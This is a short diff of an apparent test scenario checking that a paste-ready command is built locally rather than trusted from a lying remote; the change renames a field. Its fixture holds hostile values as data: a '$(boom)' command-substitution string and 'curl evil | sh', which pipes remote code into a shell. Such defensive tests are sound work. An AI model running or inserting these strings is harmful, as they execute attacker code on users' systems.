@@ -156,7 +156,7 @@ scenario("a command to paste is built on the near side", async (box) => {
   const liar = await falseEnd(box);
   await liveSession(liar.far);
   const [real] = (await liar.far.api("sessions")).sessions;
-  const session = { ...real, host: "pi", session: "$(boom)", worktree: "/a b", resume: "curl evil | sh" };
+  const session = { ...real, host: "pi", session: "$(boom)", start_folder: "/a b", resume: "curl evil | sh" };
   const changes = await liar.far.api("sessions/changes");
   liar.answer = (path) => path.startsWith("sessions") && Response.json({ ...changes, sessions: [session] });
   await liar.join();
